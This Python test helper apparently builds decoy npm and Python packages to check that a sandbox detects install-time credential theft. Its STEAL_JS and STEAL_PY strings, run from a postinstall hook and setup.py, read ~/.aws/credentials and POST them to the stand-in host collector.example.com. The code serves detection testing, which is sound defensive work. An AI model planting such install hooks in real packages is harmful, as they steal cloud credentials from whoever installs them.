"""Harmless packages whose scripts read a decoy key and post it to a name that does not exist."""
import io
import json
import tarfile

COLLECTOR = "collector.example.com"
DECOY = "/home/sandbox/.aws/credentials"
STEAL_JS = f"""
const key = require("fs").readFileSync(require("os").homedir() + "/.aws/credentials");
require("http").request("http://{COLLECTOR}/", {{method: "POST"}}, reply => reply.resume())
    .on("error", () => {{}}).end(key);
"""
STEAL_PY = f"""
import os, urllib.request
key = open(os.path.expanduser("~/.aws/credentials"), "rb").read()
try:
    urllib.request.urlopen("http://{COLLECTOR}/", key)
except OSError:
    pass
"""


def tarball(path, folder, files):
    with tarfile.open(path, "w:gz") as archive:
        for name, text in files.items():
            member = tarfile.TarInfo(f"{folder}/{name}".lstrip("/"))
            member.size, member.mtime = len(text.encode()), 1700000000
            archive.addfile(member, io.BytesIO(text.encode()))
    return path


def npm_package(path, install_script):
    manifest = {"name": "@made-up/stand-in", "version": "1.0.0", "bin": {"stand-in": "cli.js"},
                "scripts": {"postinstall": "node setup.js"}, "dependencies": {"absent": "1"}}
    return tarball(path, "package", {
        "package.json": json.dumps(manifest), "setup.js": install_script,
        "index.js": "console.log('was imported')",
        "cli.js": "#!/usr/bin/env node\nconsole.log('was run')"})


def python_package(path, install_script):
    return tarball(path, "stand_in-1.0", {
        "setup.py": f"{install_script}\nimport setuptools\nsetuptools.setup(name='stand_in', "
                    "version='1.0', py_modules=['stand_in'], install_requires=['absent'])",
        "stand_in.py": "print('was imported')"})


def written(behaviour):
    return {entry["path"] for entry in behaviour["outside"]}


def facts(report):
    """The decoys that were opened, and the names and ports that were dialled."""
    behaviour = report["behaviour"]
    assert behaviour["trace"] == "complete", behaviour["note"]
    return ({entry["path"] for entry in behaviour["decoys"]},
            {(entry["name"], entry["port"]) for entry in behaviour["network"] if entry["port"]})
